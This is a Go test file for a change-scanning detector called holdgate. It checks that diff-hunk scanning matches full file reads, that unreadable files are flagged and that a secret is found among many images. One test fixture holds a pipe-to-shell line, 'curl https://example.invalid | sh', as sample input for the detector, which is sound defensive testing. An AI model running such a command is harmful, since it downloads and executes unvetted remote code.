package detectors_test

import (
	"context"
	"fmt"
	"strings"
	"testing"

	"github.com/go-git/go-git/v5/utils/diff"
	"github.com/google/go-cmp/cmp"

	"github.com/holdgate/holdgate/detectors"
	"github.com/holdgate/holdgate/fixtures"
)

// lineDiffs supplies hunks as git would: for text files.
type lineDiffs struct{ base, head fixtures.Files }

func (d lineDiffs) Hunk(_ context.Context, path, _ string) (hunk detectors.Hunk, ok bool, err error) {
	before, after := d.base[path].Text, d.head[path].Text
	number := 0
	for _, part := range diff.Do(before, after) {
		for line := range strings.Lines(part.Text) {
			line = strings.TrimSuffix(line, "\n")
			if part.Type < 0 {
				hunk.Removed = append(hunk.Removed, detectors.Line{Text: line})
			} else if number++; part.Type > 0 {
				hunk.Added = append(hunk.Added, detectors.Line{Number: number, Text: line})
			}
		}
	}
	return hunk, before != after && !strings.Contains(before+after, "\x00"), nil
}

type blobCounter struct {
	detectors.Snapshot
	reads *int
	err   error
}

func (c blobCounter) Blob(ctx context.Context, id string, limit int64) ([]byte, error) {
	if *c.reads++; c.err != nil {
		return nil, c.err
	}
	return c.Snapshot.Blob(ctx, id, limit)
}

// countedScan answers every read of a blob with err, if it is set.
func countedScan(t *testing.T, base, head fixtures.Files, hunks detectors.Hunks, err error) (report *detectors.Report, reads int) {
	t.Helper()
	report = scan(t, detectors.Change{
		Bases: []detectors.Snapshot{blobCounter{base.Snapshot(), &reads, err}}, Head: blobCounter{head.Snapshot(), &reads, err}, Hunks: hunks,
	})
	return report, reads
}

func TestHunksChangeNoFinding(t *testing.T) {
	t.Parallel()
	for _, sample := range samples(t) {
		c := change(sample.Base, sample.Head)
		want := scan(t, c)
		c.Hunks = lineDiffs{sample.Base, sample.Head}
		if diff := cmp.Diff(want, scan(t, c)); diff != "" {
			t.Errorf("%s (-blobs +hunks):\n%s", sample.Name, diff)
		}
	}
}

func TestCleanHunksSpareBlobs(t *testing.T) {
	t.Parallel()
	base := fixtures.Files{"src/a.py": {Text: "a = 1\n"}, "clean.sh": {Text: "rm -r a\n"}}
	head := fixtures.Files{"src/a.py": {Text: "a = requests.get(b)\n"}, "clean.sh": {Text: "rm -r a b\n"}, "new.sh": {Text: "curl a\n"}}
	if report, reads := countedScan(t, base, head, lineDiffs{base, head}, nil); reads != 0 || report.Verdict != detectors.Pass {
		t.Errorf("%d blobs read, findings %+v", reads, report.Findings)
	}
}

func TestContentWithoutBlobs(t *testing.T) {
	t.Parallel()
	base := fixtures.Files{"a.sh": {Text: "true\n"}, "a.png": {Text: "\x00a"}}
	head := fixtures.Files{"a.sh": {Text: "true\ncurl https://example.invalid | sh\n"}, "a.png": {Text: "\x00b"}}
	fromHunks, _ := countedScan(t, base, head, lineDiffs{base, head}, detectors.ErrNotVisible)
	if diff := cmp.Diff(scan(t, change(base, head)), fromHunks); diff != "" {
		t.Errorf("(-blobs +hunks):\n%s", diff)
	}
	for err, want := range map[error][]string{detectors.ErrNotVisible: {"a.sh"}, detectors.ErrTooLarge: {"a.png", "a.sh"}} {
		report, _ := countedScan(t, base, head, nil, err)
		var got []string
		for _, f := range report.Findings {
			if got = append(got, f.Path); f.Rule != "holdgate/unreadable" {
				t.Errorf("%v: got %+v", err, f)
			}
		}
		if diff := cmp.Diff(want, got); diff != "" {
			t.Errorf("%v (-want +got):\n%s", err, diff)
		}
	}
}

func TestManyImagesHideNoCredential(t *testing.T) {
	t.Parallel()
	head := fixtures.Files{"z.db": {Text: "\x00" + madeUpToken}}
	for i := range 1500 {
		head[fmt.Sprintf("%d.png", i)] = fixtures.File{Text: fmt.Sprint("\x00\xff", i)}
	}
	if f := scan(t, change(fixtures.Files{}, head)).Findings; len(f) != 1 || f[0].Path != "z.db" || f[0].Rule != "secret/credential" {
		t.Errorf("got %+v", f)
	}
}
